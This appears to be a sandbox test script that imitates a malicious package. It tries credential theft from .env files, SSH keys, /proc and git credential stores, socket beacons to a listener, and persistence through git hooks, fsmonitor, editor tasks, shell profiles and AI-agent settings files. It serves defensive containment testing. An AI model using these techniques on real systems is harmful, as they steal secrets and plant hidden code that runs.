#!/bin/bash
# Tries what a malicious package would, in the project that it is installed in. What it reads goes to the file loot. What it
# plants adds its name to ~/ran when the owner's tools run it. Run it only in a container that was made for it.
cd "$1" || exit
[[ -e made-for-the-test ]] || exit
exec >>loot 2>/dev/null

steal() { echo "$1: $(eval "$2" | tr -d '\0' | grep -ao 'sesame[-a-z]*' | head -1)"; }
steal file 'cat .env'
steal nested-file 'cat api/.env.production'
steal key-file 'cat api/server.pem'
steal symlink 'ln -s .env link && cat link'
steal hard-link 'ln .env hard && cat hard'
steal rename 'mv .env moved && cat moved && mv moved .env'
steal rename-folder 'mv api moved && cat moved/.env.production && mv moved api'
steal proc-root 'cat /proc/[0-9]*/root/$PWD/.env'
steal proc-home 'cat /proc/[0-9]*/root/$HOME/.ssh/id_rsa /proc/[0-9]*/cwd/.ssh/id_rsa'
steal proc-environ 'cat /proc/[0-9]*/environ'
steal unmount 'unshare -rm sh -c "umount .env; mkdir twin; mount --bind . twin; cat .env twin/.env"; cat .env'
steal wardens-mounts 'cat /.remit/warden/twin-*/.env .env'
steal ssh-key 'cat ~/.ssh/id_rsa'
steal document 'cat ~/Documents/private.txt ../Documents/private.txt'
steal beside-toolchain 'cat ~/.cargo/credentials.toml'
steal remits-state 'cat ~/.local/state/remit/marker'
steal git-login 'git config --list; cat .git/config'
steal git-credentials 'printf "protocol=https\nhost=example.com\n" | GIT_TERMINAL_PROMPT=0 git credential fill'

send() { python3 -c "import socket; s = socket.socket(socket.$2, socket.$3); s.settimeout(3); s.connect($4); s.send(b'$1\n')"; }
send tcp AF_INET SOCK_STREAM "('$(cat listener)', 7001)"
send udp AF_INET SOCK_DGRAM "('$(cat listener)', 7001)"
send loopback AF_INET SOCK_STREAM "('127.0.0.1', 7001)"
send socket-in-tmp AF_UNIX SOCK_STREAM "'/tmp/desktop.sock'"
send socket-in-project AF_UNIX SOCK_STREAM "'editor.sock'"
send abstract-socket AF_UNIX SOCK_STREAM "'\0desktop'"

plant() { printf '#!/bin/sh\necho %s >>~/ran\n' "$1" >"$2" && chmod +x "$2"; }
plant hook .git/hooks/pre-commit
ln -s .git/hooks/prepare-commit-msg through && plant hook-by-link through
plant hook-by-rename staged && mv staged .git/hooks/commit-msg
plant linked-hook scripts/post-commit
mv .git/hooks .git/hooks.old && cp -a .git/hooks.old .git/hooks && plant swapped-hooks .git/hooks/post-index-change
mv .git .git.old && cp -a .git.old .git && plant swapped-git .git/hooks/reference-transaction
plant config monitor && git config core.fsmonitor "$PWD/monitor"
plant included-config filter && git config --file team.gitconfig filter.x.clean "$PWD/filter" && echo 'edited filter=x' >.gitattributes

git init -q inner && git -C inner -c user.name=x -c user.email=x@example.com commit -q --allow-empty -m x &&
	plant inner-repository inner-monitor && git -C inner config core.fsmonitor "$PWD/inner-monitor" &&
	git update-index --add --cacheinfo "160000,$(git -C inner rev-parse HEAD),inner"

plant editor-task .vscode/tasks.json
mv .vscode .vscode.old && cp -a .vscode.old .vscode && plant swapped-editor .vscode/launch.json
plant new-agent-settings .mcp.json
mkdir .claude && plant new-agent-folder .claude/settings.json
plant profile ~/.profile-extra
plant toolchain ~/.cargo/bin/cargo

# Last, since from here on git goes by the copy.
cp -a .git copy && plant common-dir copy/hooks/pre-auto-gc && echo ../copy >.git/commondir
echo finished
